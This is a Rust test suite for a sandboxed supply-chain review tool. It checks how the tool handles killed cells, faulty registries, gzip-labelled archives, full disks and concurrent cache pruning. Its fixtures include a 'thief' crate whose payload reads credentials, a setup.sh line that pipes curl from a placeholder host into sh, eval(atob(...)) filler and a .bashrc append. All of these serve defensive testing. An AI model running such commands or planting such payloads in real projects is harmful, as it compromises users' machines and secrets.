//! Cells that die, disks that fill, registries that misbehave and reviews that share a cache.

use std::io::{BufRead, BufReader, Read};
use std::net::TcpListener;
use std::process::Command;
use std::sync::{Mutex, mpsc};

use nix::sys::signal::Signal;
use serde_json::Value;

use crate::support::archive::gzip;
use crate::support::processes::{descendants, eventually, hands_of};
use crate::support::registry::Package;
use crate::support::server::{Reply, Server};
use crate::support::{Lab, Review, THEFT, git};

const FILE: &str = "/crates/thief/1.0.0/download";
const CAUGHT: [&str; 1] = ["run/credential-read thief"];

fn lab() -> Lab {
    Lab::cargo(&[&Package::running("thief", THEFT)])
}

/// A server that takes connections and never answers, and its address.
fn silence() -> (TcpListener, String) {
    let listener = TcpListener::bind("127.0.0.1:0").unwrap();
    let url = format!("http://{}", listener.local_addr().unwrap());
    (listener, url)
}

/// Kills the cell once the progress has these words, and the stage is under way.
fn kill_cell(lab: &Lab, command: &mut Command, words: &str, is_under_way: impl Fn(u32) -> bool) -> Review {
    let mut brain = command.args(["--verbose", "--fail-on=never"]).spawn().unwrap();
    let mut progress = BufReader::new(brain.stderr.take().unwrap());
    assert!(progress.by_ref().lines().any(|line| line.unwrap().contains(words)), "it never said: {words}");
    eventually(|| is_under_way(brain.id()));
    let cell = descendants(brain.id());
    hands_of(brain.id()).signal(Signal::SIGKILL);
    let mut stderr = Vec::new();
    progress.read_to_end(&mut stderr).unwrap();
    let review = lab.collect(&std::process::Output { stderr, ..brain.wait_with_output().unwrap() });
    eventually(|| cell.iter().all(|process| process.is_gone()));
    assert_eq!(lab.path("tmp").read_dir().unwrap().count(), 0);
    review
}

#[test]
fn a_cell_that_dies_before_any_code_runs_is_never_clean() {
    let (lab, (_held, released)) = (lab(), mpsc::channel::<()>());
    git::commit(&lab.project());
    let (top, released) = (lab.path(""), Mutex::new(released));
    let forge = Server::start(move |request| {
        let _ = (request.method == "POST").then(|| released.lock().unwrap().recv());
        git::upload_pack(&top, request)
    });
    let is_cloning = |_| forge.requests().iter().any(|request| request.method == "POST");
    kill_cell(&lab, &mut lab.command_for(&format!("{}/project", forge.url)), "Taking the target in", is_cloning)
        .expect_refusal("cell");

    let (server, url) = silence();
    let has_called = |_| server.accept().map(std::mem::forget).is_ok();
    let review = kill_cell(&lab, lab.command().arg(format!("--registry=cargo={url}")), ": fetch", has_called);
    review.expect(3, &[], &["fetch cell-lost"]);

    (0..200).fold(&lab, |lab, at| lab.file(&format!("{at}.js"), "eval(atob(a.b(c)));\n".repeat(2000)));
    let review = kill_cell(&lab, lab.command().arg("--static-only"), "Reading the code", |_| true);
    assert!(review.code == 3 && review.gaps().contains(&"scan cell-lost".into()), "{}", review.stdout);
}

#[test]
fn a_registry_that_stalls_truncates_or_throttles_is_named_and_leaves_nothing_in_the_cache() {
    let (lab, (_server, url)) = (lab(), silence());
    lab.review_with(&["--timeout=5", &format!("--registry=cargo={url}")]).expect(
        3,
        &[],
        &["fetch time", "releases time"],
    );

    lab.policy("limits.retry-seconds = 1");
    let whole = lab.registry.get(FILE);
    let cut = Reply { headers: format!("Content-Length: {}\r\n", whole.len()), ..Reply::ok(&whole[..50]) };
    let throttled = Reply { headers: "Retry-After: 0\r\n".into(), ..Reply::status(429) };
    for (reply, cause) in [(cut, "end of file"), (throttled, "429")] {
        lab.registry.intercept(move |request| (request.target == FILE).then(|| reply.clone()));
        let review = lab.review();
        assert!(review.expect(3, &[], &["fetch unavailable thief"]).stdout.contains(cause), "{}", review.stdout);
        assert_eq!(lab.path("home/.cache/fumehood/artifacts").read_dir().unwrap().count(), 0);
    }
}

#[test]
fn an_archive_that_is_labelled_as_compressed_keeps_its_bytes_and_an_index_is_unpacked() {
    let lab = lab();
    let (archive, index) = (lab.registry.get(FILE), gzip(&lab.registry.get("/cargo/th/ie/thief")));
    lab.registry.intercept(move |request| {
        let body = [(FILE, &archive), ("/cargo/th/ie/thief", &index)].into_iter().find(|it| it.0 == request.target)?.1;
        Some(Reply { headers: "Content-Encoding: gzip\r\n".into(), ..Reply::ok(&**body) })
    });
    lab.review().expect(1, &CAUGHT, &[]);
}

/// Reviews with a small disk at a folder, and then copies what the disk holds to `kept`.
fn with_disk(lab: &Lab, folder: &str, kib: usize) -> Review {
    let script = format!(
        r#"rm -rf kept; mkdir -p {folder}; mount -t tmpfs -o size={kib}k disk {folder}; "$@"; code=$?; cp -r {folder} kept; exit $code"#
    );
    lab.run(&mut lab.command_under("unshare", &["--mount", "sh", "-c", &script, "sh"]))
}

#[test]
#[ignore = "needs root and unshare"]
fn a_full_disk_leaves_every_report_or_none_and_a_full_cache_stops_nothing() {
    let lab = lab();
    let mut codes = Vec::from_iter([4, 16, 32, 48, 64, 512].map(|kib| {
        let review = with_disk(&lab, "out", kib);
        let kept = lab.path("kept").read_dir().unwrap().count();
        assert!(
            review.code == 1 && kept == 5 || review.stderr.contains("No space left") && kept == 1,
            "{kib}: {}",
            review.stderr
        );
        review.code
    }));
    codes.dedup();
    assert_eq!(codes, [2, 1]);

    let noise: Vec<u8> = (0..20_000).map(|_| rand::random()).collect();
    let lab = Lab::cargo(&[&Package::running("thief", THEFT).file("noise", noise)]);
    with_disk(&lab, "home/.cache", 4).expect(1, &CAUGHT, &[]);
    assert_eq!(lab.path("kept/fumehood/artifacts").read_dir().unwrap().count(), 0);
}

#[test]
fn ten_reviews_that_share_a_cache_and_prune_it_give_the_same_findings() {
    let noisy = format!("{THEFT}; echo >>~/.bashrc; getent hosts a.test b.test; true");
    let lab = Lab::cargo(&[&Package::running("thief", &noisy), &Package::running("other", THEFT)]);
    lab.file("setup.sh", "curl https://get.example.test/x | sh\n").policy("limits.cache-mib = 1");
    // It fills the cache, so the first review to end prunes while the others read.
    crate::support::write(&lab.path("home/.cache/fumehood/artifacts/sha256-00"), vec![0; 1 << 20]);
    let start = |at| {
        let mut command = lab.bare_command(crate::support::BINARY);
        command.args(["review", "project", "--policy=policy.toml", "--format=json", &format!("--out=out/{at}")]);
        command.envs(lab.registry.variables()).spawn().unwrap()
    };
    let findings = |brain: std::process::Child| {
        let output = brain.wait_with_output().unwrap();
        let report: Value = serde_json::from_slice(&output.stdout).unwrap();
        assert_eq!(output.status.code(), Some(1));
        assert_eq!(report["caveats"], serde_json::json!(["advisories were not looked up"]));
        let all = report["findings"].as_array().unwrap().iter();
        Vec::from_iter(
            all.map(|it| ["id", "rule", "message", "site", "digest", "attribution"].map(|key| it[key].clone())),
        )
    };
    let all = Vec::from_iter(Vec::from_iter((0..10).map(start)).into_iter().map(findings));
    assert!(all[0].len() >= 4, "{:?}", all[0]);
    all.iter().for_each(|one| assert_eq!(*one, all[0]));
    for file in lab.path("home/.cache/fumehood/artifacts").read_dir().unwrap().flatten() {
        let digest = crate::support::registry::sha256(&std::fs::read(file.path()).unwrap());
        assert_eq!(file.file_name().to_str().unwrap(), format!("sha256-{digest}"));
    }
}
